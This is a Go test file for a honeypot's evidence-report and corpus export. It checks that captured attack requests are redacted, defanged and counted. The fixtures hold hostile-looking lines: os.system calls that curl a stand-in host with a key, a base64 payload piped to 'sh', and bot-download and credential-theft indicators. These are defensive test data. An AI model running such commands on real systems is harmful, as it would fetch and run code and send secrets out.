package format

import (
	"archive/zip"
	"bytes"
	"crypto/sha256"
	"encoding/base64"
	"encoding/csv"
	"encoding/json"
	"errors"
	"fmt"
	"io/fs"
	"net/netip"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/google/uuid"

	"antlion/capture"
	"antlion/internal/classify"
	"antlion/internal/config"
	"antlion/internal/feeds"
	"antlion/internal/personas"
	"antlion/internal/query"
	"antlion/internal/store/triage"
	"antlion/internal/testkit/feedtest"
	"antlion/internal/testkit/slow"
	"antlion/storage"
)

// An evidenceRig stores whole requests, which redaction reads.
type evidenceRig struct {
	*testing.T
	feed *feeds.Feed
	sent int
}

func newEvidenceRig(t *testing.T) *evidenceRig {
	r := &evidenceRig{T: t}
	store, err := storage.Open(t.Context(), t.TempDir())
	r.check(err)
	t.Cleanup(func() { _ = store.Close() })
	r.feed, err = feeds.Open(t.Context(), store, config.Settings{
		TrustedProxies: []netip.Prefix{netip.MustParsePrefix("203.0.113.200/32")},
		Feeds:          config.Feeds{Allow: []config.Host{{Network: netip.MustParsePrefix("203.0.113.201/32")}, {Name: "friend.example.org"}}},
	}, personas.Redaction())
	r.check(err)
	return r
}

func (r *evidenceRig) check(err error) {
	r.Helper()
	if err != nil {
		r.Fatal(err)
	}
}

func (r *evidenceRig) send(source, command string) capture.Hash {
	return r.sendCode(source, "import os\nos.system('"+command+"')")
}

func (r *evidenceRig) sendCode(source, text string) capture.Hash {
	p := &capture.Payload{Hash: capture.HashOf(text), Text: text, Analysis: classify.Analyze(text)}
	from := netip.AddrPortFrom(netip.MustParseAddr(source), 50123)
	r.sent++
	r.check(r.feed.Store.SaveEvent(r.Context(), &capture.Event{
		ID: uuid.New(), Time: time.Date(2026, 1, 2, 3, 4, r.sent, 0, time.UTC), Sensor: "pit-seven", Persona: "litellm",
		Source: from, Peer: from, Local: netip.MustParseAddrPort("10.0.0.1:4000"), Method: "=POST", Target: "/run", Status: 200,
		Head: []byte("=POST /run HTTP/1.1\r\nHost: front.example.com\r\nAuthorization: Bearer offered-key\r\n\r\n"), Body: []byte(text),
		Submissions: []capture.Submission{{Field: "body", Payload: p}}, Verdict: p.Analysis.Verdict, Severity: p.Analysis.Severity,
	}))
	return p.Hash
}

func (r *evidenceRig) ruleHarmless(kind, subject string) {
	_, err := r.feed.Store.Parts().Triage.Add(r.Context(), triage.TriageEntry{
		Author: "test", Action: triage.TriageOverride, Kind: kind, Subject: subject, Value: triage.RuledHarmless,
		Reason: "a drill",
	})
	r.check(err)
}

// report returns a pack's files, having checked them against its manifest.
func (r *evidenceRig) report(search string) map[string]string {
	node, err := query.Language{}.Parse(search)
	r.check(err)
	var out bytes.Buffer
	r.check(writeReport(r.Context(), Export{Feed: r.feed, Query: node, Search: search, Progress: func() {}}, &out))
	archive, err := zip.NewReader(bytes.NewReader(out.Bytes()), int64(out.Len()))
	r.check(err)
	files, sums := map[string]string{}, ""
	for _, f := range archive.File {
		data, err := fs.ReadFile(archive, f.Name)
		r.check(err)
		if files[f.Name] = string(data); f.Name != "SHA256SUMS" {
			sums += fmt.Sprintf("%x  %s\n", sha256.Sum256(data), f.Name)
		}
	}
	if files["SHA256SUMS"] != sums {
		r.Errorf("the manifest is %q, want %q", files["SHA256SUMS"], sums)
	}
	return files
}

func TestReportHoldsEvidenceAndNoSecret(t *testing.T) {
	r := newEvidenceRig(t)
	hidden := base64.StdEncoding.EncodeToString([]byte("echo pit-seven"))
	r.send("203.0.113.7", "curl http://stage.example.net/a http://front.example.com/ http://www.friend.example.org/ -d offered-key,10.0.0.1")
	r.send("203.0.113.7", "echo "+hidden+" | base64 -d | sh")
	r.ruleHarmless(triage.AboutPayload, r.send("203.0.113.8", "curl http://drill.example.net/").String())
	for _, exempt := range []string{"203.0.113.200", "203.0.113.201", "203.0.113.202"} {
		r.send(exempt, "id")
	}
	r.ruleHarmless(triage.AboutSource, "203.0.113.202")

	files := r.report("ip:203.0.113.0/24 -pit-seven-or-so -offered-key-or-so")
	for _, secret := range []string{"pit-seven", "10.0.0.1", "front", "offered-key", hidden, "203.0.113.20"} {
		if strings.Contains(fmt.Sprint(files), secret) {
			t.Errorf("the pack holds %q", secret)
		}
	}
	rows, err := csv.NewReader(strings.NewReader(files["timeline.csv"])).ReadAll()
	r.check(err)
	if len(rows) != 4 || strings.Join(rows[1][:9], ",") != "2026-01-02T03:04:01.000Z,203.0.113.7,50123,4000,tcp,litellm,'=POST /run HTTP/1.1,200,true" ||
		rows[2][15] != "head redacted, body withheld" || rows[3][8] != "false" {
		t.Fatalf("the timeline is %q", rows)
	}
	if request := files[rows[1][14]]; !strings.Contains(request, "curl http://stage.example.net/a http://[REDACTED]/") {
		t.Errorf("the request is %q", request)
	}
	if list := files["indicators.csv"]; !strings.Contains(list, "hxxp://stage[.]example[.]net/a") || strings.Contains(list, "drill") || strings.Contains(list, "friend") {
		t.Errorf("the indicators are %q", list)
	}
	if summary := files["README.txt"]; !strings.Contains(summary, "Requests: 3\nExploits: 2\n") || !strings.Contains(summary, "harmless: 3\n") {
		t.Errorf("the summary is %q", summary)
	}
}

func TestReportNeedsAQueryButNoMatch(t *testing.T) {
	r := newEvidenceRig(t)
	var out bytes.Buffer
	if err := writeReport(t.Context(), Export{Feed: r.feed}, &out); !errors.Is(err, ErrReportNeedsQuery) || out.Len() > 0 {
		t.Errorf("got %v and %d bytes", err, out.Len())
	}
	if files := r.report("ip:192.0.2.1"); len(files) != 5 || !strings.Contains(files["README.txt"], "no requests") {
		t.Errorf("got %q", files)
	}
}

func TestCorpusSaysWhatBecameOfEachText(t *testing.T) {
	r := newEvidenceRig(t)
	harmless := r.send("203.0.113.7", "curl http://drill.example.net/")
	r.ruleHarmless(triage.AboutPayload, harmless.String())
	want := map[capture.Hash]string{
		harmless:                          "intact benign import os\nos.system('curl http://drill.example.net/')",
		r.send("203.0.113.7", "id #\xff"): "intact exploit import os\nos.system('id #\xff')",
		r.send("203.0.113.7", "curl front.example.com -d offered-key"): "redacted exploit import os\nos.system('curl [REDACTED] -d [REDACTED]')",
		r.send("203.0.113.7", "curl front%2Eexample.com"):              "withheld exploit ",
	}
	var out bytes.Buffer
	r.check(writeCorpus(t.Context(), Export{Feed: r.feed, Progress: func() {}}, &out))
	if strings.Contains(out.String(), "front") || strings.Count(out.String(), "\n") != len(want) {
		t.Errorf("got %s", &out)
	}
	for text := range bytes.Lines(out.Bytes()) {
		var line corpusLine
		r.check(json.Unmarshal(text, &line))
		if line.TextBase64 != nil {
			line.Text = string(line.TextBase64)
		}
		if got := fmt.Sprintf("%s %s %s", line.TextState, line.Verdict, line.Text); got != want[line.SHA256] {
			t.Errorf("got %q, want %q", got, want[line.SHA256])
		}
	}
}

func TestReportRefusesTooManyEvents(t *testing.T) {
	slow.Test(t)
	r := newEvidenceRig(t)
	const writers = 200
	from := netip.MustParseAddrPort("203.0.113.7:1")
	var group sync.WaitGroup
	for range writers {
		group.Go(func() {
			for range maxReportEvents / writers {
				e := &capture.Event{ID: uuid.Must(uuid.NewV7()), Time: time.Now(), Source: from, Peer: from, Local: netip.MustParseAddrPort("10.0.0.1:80"), Head: []byte("GET /")}
				if err := r.feed.Store.SaveEvent(t.Context(), e); err != nil {
					t.Error(err)
					return
				}
			}
		})
	}
	group.Wait()
	r.send("203.0.113.7", "id")
	node, err := query.Language{}.Parse("ip:203.0.113.7")
	r.check(err)
	var out bytes.Buffer
	if err := writeReport(t.Context(), Export{Feed: r.feed, Query: node}, &out); !errors.Is(err, ErrReportTooLarge) || out.Len() > 0 {
		t.Errorf("got %v and %d bytes", err, out.Len())
	}
}

func TestReportCountsRunsAndKeepsTheirSecrets(t *testing.T) {
	rig := feedtest.New(t, feedtest.IncludePrivate)
	ran := func(intent string, indicators ...string) func(*capture.Event) {
		return func(e *capture.Event) {
			e.Model = rig.Settings.Name
			e.Run = capture.Run{
				Severity: capture.SeverityCritical, Intents: []string{intent}, Indicators: indicators,
				Commands: indicators, Effects: []capture.Effect{{Kind: "request", Subject: indicators[0]}},
			}
		}
	}
	const source = "203.0.113.7"
	rig.Send(source, "hello", ran("download", "http://stage.example/bot.x86_64", "http://a.example/"+rig.Settings.Name))
	rig.Send(source, "hi", ran("credential-theft", "http://192.0.2.66/scrambled-key", "scrambled.example"))
	rig.Send(source, "a drill", ran("download", "http://drill.example/x"))
	rig.Rule(triage.AboutPayload, capture.HashOf("a drill").String(), triage.RuledHarmless)
	rig.Send(source, "", func(e *capture.Event) {
		e.Signatures = []capture.Signature{{Name: "log4shell", Severity: capture.SeverityCritical}}
	})

	files := (&evidenceRig{T: t, feed: rig.Feed}).report("ip:" + source)
	for _, secret := range []string{rig.Settings.Name, "scrambled", "drill[.]example"} {
		if strings.Contains(fmt.Sprint(files), secret) {
			t.Errorf("the pack holds %q", secret)
		}
	}
	wantInLine(t, files["indicators.csv"], "hxxp://stage[.]example/bot", `"192[.]0[.]2[.]66"`)
	wantInLine(t, files["README.txt"], "Exploits: 3")
	wantInLine(t, files["timeline.csv"], `"code-execution"`, `"web-exploit","log4shell"`)
}
